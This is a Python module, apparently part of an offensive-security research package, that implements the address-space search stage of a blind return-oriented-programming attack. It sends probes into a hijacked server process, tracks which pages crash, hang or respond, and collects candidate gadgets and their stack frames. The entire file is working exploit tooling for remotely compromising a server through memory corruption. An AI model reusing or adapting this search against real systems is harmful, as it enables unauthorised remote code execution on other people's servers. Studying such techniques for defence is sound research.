"""Searches the address space for code, and that code for gadgets.

Probes go where they are likely to tell something: to pages near those known to be mapped, and most
to pages that have shown life. The search never ends by itself, but reaches ever farther out.
"""

from collections import Counter
from collections.abc import Callable, Iterable, Iterator
from itertools import count

from rewritelab.attacks.blind.calls import SMALLEST_FRAME, Gadget
from rewritelab.attacks.blind.hijack import Frame, Hijack
from rewritelab.attacks.blind.target import PAGE
from rewritelab.attacks.model import OutOfProbes

_SEGMENT_ALIGNMENTS = (PAGE, 16 * PAGE)
_COLD_SAMPLES = 4
_LIVE_SAMPLES = 16
_MOST_SAMPLES = 96
_SAMPLES_PER_DENSITY = 1024
_GOLDEN_RATIO = 0.618
_SAME_PROGRAM = 4096
_SAME_FUNCTION = 24


class Search:
    def __init__(self, hijack: Hijack, mapped: Iterable[int]) -> None:
        self._hijack = hijack
        self._live = Counter([hijack.origin - hijack.origin % PAGE])
        """For each page, how many probes did not crash in it."""
        self.trampolines: set[int] = set()
        """Addresses that did what was wanted, and were passed over."""
        self._mapped = set(mapped)
        self._sampled: Counter[int] = Counter()
        self._speakers = [hijack.stop]
        self._returners: list[int] = []
        self._candidates: dict[int, Frame] = {}
        self._fresh = self._explore()

    @property
    def progress(self) -> str:
        text = f"{len(self._live)} of {len(self._sampled):,} pages tried show life"
        return f"{text}, and trampolines were passed over" if self.trampolines else text

    def find(
        self, test: Callable[[int, Frame], Gadget | None], like: Gadget | None = None
    ) -> Gadget:
        """Tries what earlier searches turned up, first those with the frame of `like`."""
        known = [*reversed(self._candidates.items())]
        known.sort(key=lambda candidate: like is None or candidate[1] != like.frame)
        candidates = iter(known)
        try:
            while True:
                address, frame = next(candidates, None) or next(self._fresh)
                if gadget := test(address, frame):
                    if self._hijack.in_a_body(address, frame):
                        return gadget
                    self.trampolines.add(address)
        except OutOfProbes as failure:
            raise OutOfProbes(f"{failure}; {self.progress}") from None

    def _explore(self) -> Iterator[tuple[int, Frame]]:
        """Addresses around code that returns, each with the frame that it would have."""
        for turn in count(1):
            self._sample(turn)
            while (returner := self._next_returner()) is not None:
                frame = self._hijack.measure(returner)
                if frame is None or frame.size < SMALLEST_FRAME:
                    continue
                for address in self._hijack.near(returner, _SAME_FUNCTION):
                    if self._candidates.get(address) != frame:
                        self._candidates[address] = frame
                        yield address, frame

    def _next_returner(self) -> int | None:
        """The server's own functions lie near those that speak. Code elsewhere has to wait."""
        for address in self._returners:
            if any(abs(address - speaker) < _SAME_PROGRAM for speaker in self._speakers):
                self._returners.remove(address)
                return address
        return None

    def _sample(self, turn: int) -> None:
        # 1, 2, 1, 4, 1, 2, 1, 8: each distance gets an equal share of the probes.
        reach = turn & -turn
        pages = {
            page + steps * alignment
            for page in (*self._mapped, *self._live)
            for alignment in _SEGMENT_ALIGNMENTS
            for steps in range(-reach, reach + 1)
        }
        addresses = [address for page in sorted(pages) for address in self._take(page)]
        for address, reply in zip(addresses, self._hijack.sample(addresses), strict=True):
            if reply.text or reply.hung:
                self._live[address - address % PAGE] += 1
            if reply.text:
                (self._speakers if self._hijack.speaks(address) else self._returners).append(
                    address
                )

    def _take(self, page: int) -> list[int]:
        """The next addresses of a page, in an order that keeps those tried evenly spread."""
        step = self._hijack.isa.instruction_alignment
        stride = (int(PAGE // step * _GOLDEN_RATIO) | 1) * step
        start, samples = self._sampled[page], _COLD_SAMPLES
        if page in self._live:
            share = _SAMPLES_PER_DENSITY * self._live[page] // max(start, 1)
            samples = min(max(share, _LIVE_SAMPLES), _MOST_SAMPLES)
        self._sampled[page] = min(start + samples, PAGE // step)
        return [page + n * stride % PAGE for n in range(start, self._sampled[page]) if page > 0]
